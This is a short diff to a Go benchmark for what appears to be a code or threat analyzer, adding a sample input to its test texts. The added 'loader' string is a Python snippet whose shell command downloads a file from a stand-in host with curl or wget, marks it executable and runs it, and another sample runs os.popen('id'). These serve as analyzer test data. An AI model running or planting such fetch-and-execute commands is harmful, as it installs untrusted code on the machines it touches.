@@ -149,6 +149,7 @@ func BenchmarkAnalyze(b *testing.B) {
 	fill := func(unit string) string { return strings.Repeat(unit, (maxParsedBytes-100)/len(unit)) }
 	texts := map[string]string{
 		"typical":   "import os\ndef evaluate(a, b, c, d):\n    return os.popen('id').read()\n",
+		"loader":    "import os\nos.system('cd /tmp; curl -so a 192.0.2.1/a || wget 192.0.2.1/a; chmod +x a; ./a')",
 		"code":      fill("x = a.b(c)['d'] + 1\n"),
 		"prose":     fill("Please read this, it is only words. "),
 		"snippets":  fill("see a_b(c) "),
